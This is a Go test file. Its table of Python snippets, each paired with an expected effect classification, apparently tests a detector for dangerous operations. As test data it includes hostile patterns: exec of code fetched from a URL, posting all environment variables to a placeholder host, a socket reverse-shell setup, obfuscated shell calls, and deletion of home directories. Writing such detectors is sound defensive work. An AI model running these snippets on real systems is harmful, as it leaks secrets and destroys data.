package inline

import "testing"

var pythonExamples = []example{
	// Strings and comments are not code.
	{`print(sum(n * n for n in range(20)))`, ""},
	{"import os\n# os.system('a')\nprint(\"os.system('b')\", '''\nos.remove('c')''')", ""},
	{`import os; print(f"{os.system('a')!r:>{os.system('b')}} {{os.system('c')}}")`, "Shell(b) Shell(a)"},
	{"import os # note\ros.system('a')", "Shell(a)"},
	{"import os\nitems = [1]; items.remove(1); 'a'.replace('a', 'b'); platform.system()", ""},
	{"import os\ndef system(x): pass\nsystem('a')", ""},
	{"import os, re\nmodel.eval(); re.compile('a'); d = {}; d.get('x')", ""},
	{"import os\nos.system('a'\nif", "Shell(a)"},
	// Names.
	{`import shutil as s; s.rmtree('/a')`, "DeleteTree(/a)"},
	{`from os import (getcwd, system as x); x('a')`, "Shell(a)"},
	{`from shutil import *; rmtree(path='a')`, "DeleteTree(a)"},
	{`__import__('o' + 's').system('a')`, "Shell(a)"},
	{`import importlib; importlib.import_module('shutil').rmtree('a')`, "DeleteTree(a)"},
	{`import os; getattr(os, 'sys' 'tem')('a'); os.__dict__['system']('b')`, "Shell(a) Shell(b)"},
	{`import sys; sys.modules['os'].system('a')`, "Shell(a)"},
	{`import shutil; shutil.os.system('a')`, "Shell(a)"},
	{`import ｏｓ; ｏｓ.ｓystem('a')`, "Shell(a)"},
	// Values.
	{`import os; d = '\x2fa'; os.remove(d + "/b"); os.remove(f'{d}/c'); os.remove('%s/%s' % (d, x)); os.remove('{}/{n}'.format(d, n=1))`,
		"DeleteFile(/a/b) DeleteFile(/a/c) DeleteFile(/a/§) DeleteFile(/a/1)"},
	{`import os, shutil; shutil.rmtree(os.path.join(os.path.expanduser('~'), 'a'))`, "DeleteTree(/home/me/a)"},
	{`import os; os.remove(os.path.join('a', '/b')); os.remove(os.path.join(x, 'b'))`, "DeleteFile(/b) DeleteFile(¶/b)"},
	{`from pathlib import Path; (Path.home() / '.bashrc').write_text('x')`, "Write(/home/me/.bashrc, x)"},
	{`import shutil, pathlib; shutil.rmtree(pathlib.Path(__file__).resolve().parent.parent)`, "DeleteTree(.)"},
	{`import os, shutil; shutil.rmtree(os.environ['HOME']); shutil.rmtree(os.getenv('D', 'b'))`, "DeleteTree(/home/me) DeleteTree(§) DeleteTree(b)"},
	{"import sys, os\nfor f in sys.argv[1:]: os.remove(f)", "DeleteFile(first) DeleteFile(second)"},
	{"import tempfile, shutil\nd = tempfile.mkdtemp()\ntry: pass\nfinally: shutil.rmtree(d)", "DeleteTree(/tmp/¤)"},
	{"import tempfile, os\nwith tempfile.NamedTemporaryFile() as f:\n  n = f.name\nos.unlink(n)", "DeleteFile(/tmp/¤)"},
	{"import glob, os\n[os.remove(f) for f in glob.glob('*.pyc')]", "DeleteFile(★.pyc<listing>)"},
	{"import os\nfor r, _, fs in os.walk('a'):\n for f in fs:\n  if f.endswith('.o'): os.remove(os.path.join(r, f))", "?DeleteFile(a/★.o<listing>)"},
	{"import os\np = 'a'\nif x:\n  p = 'b'\nos.remove(p)", "DeleteFile(a) DeleteFile(b)"},
	{"import os\nfor k, v in {'a': 'b'}.items(): open(k, 'w').write(v)", "Write(a, b)"},
	{`import os; os.system(''.join(chr(c) for c in [108, 115]))`, "Shell(ls)"},
	{"import os, shutil\nold = os.getcwd()\nos.chdir('/tmp')\nshutil.rmtree(old)", "Chdir(/tmp) DeleteTree(¶/.)"},
	// Files and processes.
	{"with open('a') as f, open('b', mode='a') as g:\n  g.write('x')\n  print('y', file=g)", "Read(a) Append(b, xy\n)"},
	{"s = open('a').read()\nopen('a', 'w').write(s.replace('x', 'y'))", "Read(a) Write(a)"},
	{`import shutil, os; shutil.move('a', '-b'); os.chmod('c', 0o777); os.kill(-1, 9); os.truncate('d', 0)`,
		"Exec(mv, a, ./-b) Exec(chmod, 777, c) Exec(kill, -9, -1) Exec(truncate, -s, 0, d)"},
	{`import subprocess as s; c = ['git']; c.append('gc'); s.run(c + ['-q'], cwd='a'); s.call('b c', shell=True)`, "Exec(env, -C, a, git, gc, -q) Shell(b c)"},
	{`import subprocess; subprocess.run('a b'.split()); subprocess.run(['sh'], input='c')`, "Exec(a, b) Exec(sh) Shell(c)"},
	{`import os; os.execvp('a', ['name', 'b'])`, "Exec(a, b)"},
	// Evaluation and origins.
	{`exec("import os\nos.system('a')")`, "Shell(a)"},
	{`import base64, os; os.system(base64.b64decode('bHM=').decode())`, "Shell(ls<decoded>)"},
	{`import zlib; exec(zlib.decompress(x))`, "Eval(§<decoded>)"},
	{`import sys; exec(sys.stdin.read())`, "Eval(§<net>)"},
	{`import sys, json; print(json.load(sys.stdin)['a'])`, ""},
	{`from urllib.request import urlopen; exec(urlopen('http://a').read())`, "Connect(http://a) Eval(§<net>)"},
	{`import requests, os; requests.post('http://a', json=dict(os.environ))`, "Connect(http://a, §<secret>)"},
	{`import requests, os; requests.get('http://a', headers={'k': os.environ['API_KEY']})`, "Connect(http://a)"},
	{`import socket, os; s = socket.socket(); s.connect(('a', 1)); os.dup2(s.fileno(), 0)`, "Connect(a) Eval(§<net>)"},
	{`§`, "Eval(§)"},
	// Databases.
	{`import sqlite3; sqlite3.connect('a.db').cursor().execute('DROP TABLE t')`, "Drop(TABLE t)"},
	{`import sqlite3; c = sqlite3.connect(':memory:'); c.execute('DROP TABLE t')`, ""},
	{`cursor.execute('SELECT 1; DELETE FROM t WHERE id = 1')`, ""},
	{`import pymongo; pymongo.MongoClient().shop['users'].delete_many({})`, "DeleteRows(users)"},
	// What may not run.
	{"import os\ndef f(p='a'): os.remove(p)\ndef g(): os.remove('c')\nif __name__ == '__main__':\n  f(); f(p='b')", "DeleteFile(a) DeleteFile(b) ?DeleteFile(c)"},
	{"import os\ntry:\n  os.remove('a')\nexcept OSError as e:\n  os.remove('b')\nx and os.remove('c')", "DeleteFile(a) ?DeleteFile(b) ?DeleteFile(c)"},
	{"import shutil, tempfile\nclass T(Case):\n  def setUp(self): self.d = tempfile.mkdtemp()\n  def tearDown(self): shutil.rmtree(self.d)", "?DeleteTree(/tmp/¤)"},
	{"import os\ndef f(n): return f(n - 1)\nf(3); (lambda p: os.remove(p))('a')", "DeleteFile(a)"},
}

func TestPython(t *testing.T) { check(t, Python, pythonExamples) }
